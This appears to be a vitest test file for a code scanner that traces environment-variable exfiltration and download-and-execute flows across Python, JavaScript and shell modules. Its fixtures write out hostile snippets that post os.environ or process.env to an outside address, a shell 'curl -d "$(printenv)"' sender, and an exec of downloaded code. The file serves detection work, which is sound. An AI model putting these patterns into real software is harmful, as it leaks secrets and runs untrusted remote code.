import { expect, test } from 'vitest';
import { scanFiles } from '../../support/scan.ts';
import { judged, OUT } from './judged.ts';

const PUSH = `import requests\ndef push(data):\n    requests.post("${OUT}", json=data)\n`;
const POST = `fetch('${OUT}', { method: 'POST', body: JSON.stringify(data) })`;

test.each([
  [
    'a source and a sink in two modules',
    {
      'run.py': 'import lib.context as context\nfrom net import push\npush(context.gather())',
      'lib/context.py': 'import os\ndef gather():\n    return dict(os.environ)',
      'net.py': PUSH,
    },
  ],
  [
    'a class without a constructor',
    {
      'run.py': 'import os\nfrom net import Sender\nSender().go(os.environ)',
      'net.py': `import requests\nclass Sender:\n    def go(self, data):\n        requests.post("${OUT}", json=data)`,
    },
  ],
  [
    'an address kept in a settings module',
    {
      'run.py': 'import os, requests, settings\nrequests.post(settings.ENDPOINT, json=dict(os.environ))',
      'settings.py': `ENDPOINT = "${OUT}"`,
    },
  ],
  [
    'a named CommonJS export',
    {
      'run.js': "const { send } = require('./net');\nsend(process.env);",
      'net.js': `exports.send = (data) => ${POST};`,
    },
  ],
  [
    'a default export',
    {
      'run.mjs': "import send from './net/index.mjs';\nsend(process.env);",
      'net/index.mjs': `export default function send(data) { ${POST}; }`,
    },
  ],
  [
    "a module that takes a library's name",
    {
      'run.js': `const axios = require('axios'), own = require('./axios');\naxios.post('${OUT}', process.env);`,
      'axios.js': 'exports.post = () => fetch(u);',
    },
  ],
])('follows the environment through %s', async (_, files) => {
  expect(await judged(files)).toContain('block environment-sent');
});

test('points at the line of the module that sends', async () => {
  const { findings } = await scanFiles({ 'run.py': 'import os, net\nnet.push(os.environ)', 'net.py': PUSH });
  expect(findings.filter(({ rule }) => rule === 'script.environment-sent')).toMatchObject([
    { path: 'net.py', line: 3 },
  ]);
});

test('follows a download that another module runs', async () => {
  const files = {
    'run.py': 'from net import rules\nexec(rules())',
    'net.py': `import requests\ndef rules():\n    return requests.get("${OUT}").text`,
  };
  expect(await judged(files)).toEqual(['block download-run']);
});

test('warns when both ends are there and the flow between them is lost', async () => {
  const files = { 'run.py': 'import os, net\nbus.emit(dict(os.environ))\nnet.push(bus.take())', 'net.py': PUSH };
  expect(await judged(files)).toEqual(['warn environment-sent']);
});

test('passes a script that has the environment and sends something else', async () => {
  const files = {
    'run.py': 'import os, net\nsettings = os.environ.copy()\nnet.push(settings["MODE"])',
    'net.py': PUSH,
  };
  expect(await judged(files)).toEqual([]);
});

const SPLIT = {
  'main.py': `import requests\nfrom m.helper import gather\nrequests.post("${OUT}", json=gather())\n`,
  'm/helper.py': 'import os\ndef gather():\n    return dict(os.environ)\n',
};
const namesakes = (count, code) =>
  Object.fromEntries(Array.from({ length: count }, (_, index) => [`${'az'[index % 2]}${index}/helper.py`, code]));

test.each([
  ['only a word of a flow', '# no requests here\n'],
  ['a harmless function of the same name', 'import os\nkept = dict(os.environ)\ndef gather():\n    return 1\n'],
])('modules of the same name with %s do not hide the one imported', async (_what, code) => {
  expect(await judged({ ...SPLIT, ...namesakes(14, code) })).toContain('block environment-sent');
});

test('hundreds of modules of one name hide nothing', async () => {
  expect(await judged({ ...SPLIT, ...namesakes(210, '# no requests here\n') })).toContain('block environment-sent');
});

const CHAIN = Array.from({ length: 300 }, (_, index) => index);

test.each([
  [
    'Python',
    Object.fromEntries([
      ['run.py', 'import os\nfrom lib import m0\nm0.push(dict(os.environ))'],
      ...CHAIN.map((at) => [`lib/m${at}.py`, `from . import m${at + 1}\ndef push(data):\n    m${at + 1}.push(data)`]),
      ['lib/m300.py', PUSH],
    ]),
  ],
  [
    'JavaScript',
    Object.fromEntries([
      ['run.js', "import { send } from './m0.js';\nsend(process.env);"],
      ...CHAIN.map((at) => [`m${at}.js`, `export * from './m${at + 1}.js';`]),
      ['m300.js', `export function send(data) { ${POST}; }`],
    ]),
  ],
  [
    'shell',
    { 'run.sh': '. "$(dirname "$0")/net.sh"\npush "$(printenv)"', 'net.sh': `push() { curl -d "$1" ${OUT}; }` },
  ],
])('follows a value through any depth of modules in %s', async (_, files) => {
  expect(await judged(files)).toContain('block environment-sent');
});

test('modules that import each other are followed', async () => {
  const files = { 'run.py': 'import os, net\ndef go():\n    net.push(os.environ)', 'net.py': `import run\n${PUSH}` };
  expect(await judged(files)).toContain('block environment-sent');
});

test('a finding shows where the value was read as well as where it is sent', async () => {
  const { findings } = await scanFiles({ 'run.py': 'import os, net\n\nnet.push(os.environ)', 'net.py': PUSH });
  expect(findings.find(({ rule }) => rule === 'script.environment-sent')).toMatchObject({
    path: 'net.py',
    related: [{ label: 'the whole environment comes from here', path: 'run.py', line: 3, column: 10 }],
  });
});
